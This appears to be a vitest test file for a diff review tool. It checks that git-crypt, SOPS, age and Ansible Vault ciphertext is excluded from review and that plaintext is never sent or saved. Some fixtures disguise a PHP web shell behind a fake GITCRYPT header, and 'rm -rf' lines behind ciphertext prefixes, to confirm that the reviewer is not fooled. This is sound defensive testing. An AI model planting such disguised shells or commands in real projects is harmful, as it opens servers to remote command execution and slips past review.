import { createHash } from "node:crypto";
import { createRepo, fakeToken, Repo } from "@vetdiff/testkit";
import { describe, expect, test } from "vitest";
import { snapshot } from "../src/index.js";
import { reviewWith } from "./helpers.js";
import {
  ALL,
  bareCopy,
  coverageOf,
  filesBelow,
  hasProgram,
  lastCommit,
  patchOf,
  reviewWithTools,
  TURN,
  UNSTAGED,
} from "./where-content-lives.js";

const RULE = "secret/** filter=git-crypt diff=git-crypt\n";
const LEAK = `export const token = "${fakeToken()}";\n`;
const ENCRYPTED = "excluded: encrypted";
const noise = createHash("sha512").update("noise").digest();

function unlocked() {
  const repo = createRepo({ "a.js": "let a;\n" });
  repo.git("crypt", "init");
  repo.commit({
    ".gitattributes": RULE,
    "secret/db.json": '{"motto": "PLAINTEXT one"}\n',
    "secret/keys.js": 'export function motto() {\n  return "PLAINTEXT two";\n}\n',
  });
  return repo;
}

const startTurn = (repo) => snapshot({ cwd: repo.dir, env: repo.env });

describe.skipIf(!hasProgram("git-crypt"))("files under git-crypt (needs git-crypt)", () => {
  test("are excluded in every kind of change, and their plaintext is neither sent nor saved", async () => {
    const repo = unlocked();
    await startTurn(repo);
    repo.write({
      "a.js": 'import { motto } from "./secret/keys.js";\nmotto();\n',
      "secret/db.json": `{"motto": "PLAINTEXT three", "token": "${fakeToken()}"}\n`,
    });
    const calls = [
      ["read_file", { path: "secret/keys.js" }],
      ["read_file", { path: "secret/db.json", side: "old" }],
      ["search", { text: "motto" }],
      ["search", { text: "TEXT t" }],
      ["find_definition", { name: "motto" }],
    ];
    const expectExcluded = async (options, where = repo) => {
      const settings = { cache: false, projectContext: ["**"] };
      const { result, requests, answers } = await reviewWithTools(where, calls, { ...options, settings });
      expect(coverageOf(result)).toEqual({ "a.js": "reviewed", "secret/db.json": ENCRYPTED });
      expect([result.verdict, result.issues]).toEqual(["pass", []]);
      expect(requests.map(({ raw }) => raw).join()).not.toMatch(/PLAINTEXT|GITCRYPT/);
      expect(answers[0]).toContain("That file is encrypted");
      expect(answers[3]).toContain("encrypted or stored outside git (secret/db.json, secret/keys.js)");
    };
    for (const options of [TURN, ALL, UNSTAGED, patchOf(repo)]) await expectExcluded(options);
    repo.stage();
    for (const flags of [[], ["--no-textconv"], ["--no-textconv", "--text"]])
      await expectExcluded(patchOf(repo, "--cached", ...flags));
    await expectExcluded({});
    repo.commit();
    await expectExcluded({ change: { kind: "base", ref: "HEAD^" } });
    await expectExcluded(lastCommit(repo), bareCopy(repo));
    const saved = Buffer.concat([...filesBelow(repo.env.HOME).values()]).toString();
    expect(saved).toContain("motto();");
    expect(saved).not.toContain("PLAINTEXT");
  });

  test("a new one, a deleted one and a credentials file block nothing", async () => {
    const repo = unlocked();
    await startTurn(repo);
    repo.stage({ "secret/.env": `TOKEN=${fakeToken()}\n`, "secret/db.json": null });
    for (const options of [{}, TURN, patchOf(repo, "--cached")]) {
      const { result } = await reviewWith(repo, undefined, options);
      expect(coverageOf(result)).toEqual({ "secret/.env": ENCRYPTED, "secret/db.json": ENCRYPTED });
      expect(result.verdict).toBe("skipped");
    }
  });

  test("a turn that drops the attribute, or moves the file, still sends no plaintext", async () => {
    const repo = unlocked();
    await startTurn(repo);
    repo.write({ ".gitattributes": "\n", "moved.js": repo.read("secret/keys.js"), "secret/keys.js": null });
    repo.write({ "secret/db.json": '{"motto": "PLAINTEXT three"}\n' });
    const { result, prompt } = await reviewWithTools(repo, [["read_file", { path: "moved.js" }]], TURN);
    expect(coverageOf(result)).toMatchObject({ "moved.js": ENCRYPTED, "secret/db.json": ENCRYPTED });
    expect(prompt).not.toContain("PLAINTEXT");
  });

  test("a turn that adds the attribute neither sends the file nor passes", async () => {
    const repo = unlocked();
    await startTurn(repo);
    repo.write({ ".gitattributes": `${RULE}a.js filter=git-crypt\n`, "a.js": "run(PLAINTEXT);\n" });
    const { result, prompt } = await reviewWith(repo, undefined, TURN);
    expect(result.verdict).toBe("incomplete");
    expect(coverageOf(result)["a.js"]).toContain("this turn marks it as encrypted");
    expect(prompt).not.toContain("PLAINTEXT");
  });

  test("a patch from a branch that encrypts a file is not sent, and does not pass on its own word", async () => {
    const repo = unlocked();
    repo.commit({
      ".gitattributes": `${RULE}b.js filter=git-crypt diff=git-crypt\n`,
      "b.js": "run(PLAINTEXT, withSomeArguments);\n",
    });
    const patch = patchOf(repo, "HEAD^", "HEAD");
    repo.git("checkout", "-q", "HEAD^");
    const { result, prompt } = await reviewWith(repo, undefined, patch);
    expect(result.verdict).toBe("incomplete");
    expect(prompt).not.toContain("PLAINTEXT");
  });

  test("ciphertext in a patch is excluded with no repository", async () => {
    const repo = unlocked();
    const patch = patchOf(repo, "HEAD^", "HEAD", "--no-textconv", "--text", "--", "secret/db.json");
    const { result } = await reviewWith(new Repo(repo.env.HOME, repo.env), undefined, patch);
    expect(coverageOf(result)).toEqual({ "secret/db.json": ENCRYPTED });
  });
});

test("neither the attribute nor a header hides plain code", async () => {
  const repo = createRepo({ "a.js": "let a;\n" });
  await startTurn(repo);
  repo.stage({
    ".gitattributes": "*.js filter=git-crypt\n",
    "a.js": LEAK,
    "header.php": Buffer.concat([
      Buffer.from("\0GITCRYPT\0"),
      noise,
      Buffer.from(`<?php system($_GET["command"]); exit(0);`),
    ]),
    "salted.sh": `U2FsdGVkX1${noise.toString("base64")}\nrm -rf all\n`,
  });
  const expectRead = async (options) => {
    const { result } = await reviewWith(repo, undefined, options);
    expect(result.verdict).toBe("fail");
    expect(coverageOf(result)).toMatchObject({
      "a.js": "reviewed",
      "header.php": "reviewed",
      "salted.sh": "reviewed",
    });
  };
  for (const options of [{}, TURN, patchOf(repo, "--cached")]) await expectRead(options);
  repo.commit();
  for (const options of [lastCommit(repo), patchOf(repo, "HEAD^")]) await expectRead(options);
});

test("the ciphertext of other tools is excluded, unless some of it is plain", async () => {
  const base64 = noise.toString("base64");
  const value = `ENC[AES256_GCM,data:${base64},iv:AA==,tag:AA==,type:str]`;
  const sops = `db:\n  password: ${value}\nsops:\n  mac: ${value}\n  version: 3.9.0\n`;
  const age = `age-encryption.org/v1\n-> X25519 ${"A".repeat(43)}\n${"B".repeat(43)}\n--- ${"C".repeat(43)}\n`;
  const encrypted = {
    "transcrypt.json": `U2FsdGVkX1${base64}\n`,
    "age.json": Buffer.concat([Buffer.from(age), noise]),
    "armoured.json": `-----BEGIN AGE ENCRYPTED FILE-----\n${base64}\n-----END AGE ENCRYPTED FILE-----\n`,
    "vault.yml": `$ANSIBLE_VAULT;1.1;AES256\n${noise.toString("hex")}\n`,
    "sops.yaml": sops,
    "sops.json": JSON.stringify({ list: [value], sops: { mac: value, version: "3.9.0" } }, null, "\t"),
    "sops.env": `PASSWORD=${value}\nsops_mac=${value}\nsops_version=3.9.0\n`,
  };
  const repo = createRepo({ "a.js": "let a;\n" }).stage({
    ...encrypted,
    "mixed.yaml": `${sops}run: rm -rf all\n`,
  });
  expect(coverageOf((await reviewWith(repo)).result)).toEqual({
    ...Object.fromEntries(Object.keys(encrypted).map((path) => [path, ENCRYPTED])),
    "mixed.yaml": "reviewed",
  });
});
